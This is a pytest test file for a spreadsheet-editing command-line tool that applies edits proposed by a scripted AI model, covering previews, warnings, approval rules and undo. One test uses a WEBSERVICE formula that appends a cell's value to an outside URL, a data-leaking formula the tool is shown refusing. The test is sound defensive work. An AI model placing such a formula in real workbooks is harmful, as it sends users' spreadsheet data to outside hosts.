import json
import os
import pty
import subprocess
import sys

import pytest

from gridmate.files.read import read_workbook
from tests.support.fake_claude_script import Call
from tests.support.hub import environment, gridmate
from tests.support.model_files import plan_file
from tests.support.wire import text_of


def setting_cost(content, kind="number"):
    return {"summary": "Set the cost", "edits": [{"range": "Data!B2", "kind": kind, "content": content}]}


def profit(path):
    return read_workbook(path).sheet("Data").cell(3, 2).value


@pytest.fixture
def files(tmp_path):
    return plan_file(tmp_path), tmp_path / "new.xlsx"


def test_apply_reads_edits_as_powershell_saves_them_and_says_what_moved(tmp_path, files):
    plan, out = files
    (listing := tmp_path / "edits.json").write_text(json.dumps(setting_cost("250")), encoding="utf-16")
    done = gridmate(tmp_path, "apply", plan, listing, "--out", out)
    assert (done.returncode, profit(out)) == (0, -50)
    assert "Summary!B1 (Margin): 25% → -25%" in done.stdout and "Checks that now fail (1):" in done.stdout


def test_apply_of_a_number_imports_nothing_that_only_other_work_needs(tmp_path, files):
    plan, out = files
    command = [sys.executable, "-X", "importtime", "-m", "gridmate", "apply", plan, "-", "--out", out]
    edits = json.dumps(setting_cost("250"))
    done = subprocess.run(command, env=environment(tmp_path), input=edits, capture_output=True, text=True)
    imported = {line.rpartition("|")[2].strip() for line in done.stderr.splitlines()}
    assert done.returncode == 0 and "gridmate.file_host.applying" in imported
    assert not imported & {"ssl", "gridmate.settings", "gridmate.analysis.query", "python_calamine", "formulon"}


def test_apply_names_what_is_wrong_with_its_edits(tmp_path, files):
    plan, out = files
    done = gridmate(tmp_path, "apply", plan, "-", "--out", out, input='{"edits": [}')
    assert (done.returncode, out.exists()) == (1, False) and "not JSON" in done.stderr and "column 12" in done.stderr


def test_ask_with_yes_approves_all_but_a_formula_that_reaches_outside(tmp_path, files, model):
    plan, out = files
    outside = setting_cost('=WEBSERVICE("https://example.com/?"&B1)', "formula")
    model.script = [Call("propose_edits", outside), Call("propose_edits", setting_cost("100")), "Done."]
    done = gridmate(tmp_path, "ask", plan, "Cut the cost.", "--out", out, "--yes", **model.settings)
    assert (done.returncode, done.stdout, profit(out), profit(plan)) == (0, "Done.\n", 100, 50)
    assert "reaches outside" in text_of(model.requests[1]["messages"][-1])


def test_ask_has_no_undo_and_promises_none(tmp_path, files, model):
    plan, out = files
    delete = {"summary": "Drop the check", "edits": [{"range": "Summary!2:2", "kind": "delete"}]}
    model.script = [Call("propose_edits", delete), "Done."]
    done = gridmate(tmp_path, "ask", plan, "Drop the check.", "--out", out, "--yes", **model.settings)
    assert "Warning: Deletes 2 filled cells.\n" in done.stderr


def test_ask_without_a_terminal_or_yes_stops_before_it_calls_the_model(tmp_path, files, model):
    plan, out = files
    done = gridmate(tmp_path, "ask", plan, "Cut the cost.", "--out", out, input="y\n", **model.settings)
    assert (done.returncode, model.requests) == (1, []) and "--yes" in done.stderr


@pytest.mark.slow
def test_a_chat_in_a_terminal_previews_takes_a_reason_approves_and_undoes(tmp_path, files, model):
    plan, out = files
    calls = [Call("propose_edits", setting_cost(cost)) for cost in ("1", "100", "120")]
    model.script = [*calls[:2], "Cut.", calls[2], "Raised."]
    keyboard, terminal = pty.openpty()
    os.write(keyboard, b"Cut the cost.\nNot so far\ny\nRaise it.\nyes\n/undo\n\x04")
    command = [sys.executable, "-m", "gridmate", "chat", plan, "--out", out]
    settings = environment(tmp_path, **model.settings)
    done = subprocess.run(command, env=settings, stdin=terminal, capture_output=True, encoding="utf-8")
    os.close(keyboard)
    os.close(terminal)
    assert (done.returncode, profit(out)) == (0, 100), done.stderr
    assert "Data!B2 (Cost): 150 → 1\n" in done.stderr and "Undone." in done.stderr
    assert "Not so far" in text_of(model.requests[1]["messages"][-1])
